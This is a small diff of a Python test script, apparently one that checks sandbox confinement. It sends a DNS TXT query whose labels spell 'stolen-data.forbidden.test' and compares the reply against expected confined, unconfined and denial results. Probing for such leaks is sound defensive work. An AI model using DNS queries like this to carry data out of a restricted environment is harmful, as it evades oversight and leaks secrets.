@@ -1,9 +1,9 @@
-"""Carries data out in the name of a TXT query."""
+"""Tries to leak data in the name of a TXT query."""
 
 # confined = "no such name"
 # unconfined = "no record"
 # denial = "not_allowed"
 
-from net import ask, query
+from net import ask_name_server, dns_query
 
-print(ask(query([b"stolen-data", b"forbidden", b"test"], kind=16)))
+print(ask_name_server(dns_query([b"stolen-data", b"forbidden", b"test"], kind=16)))
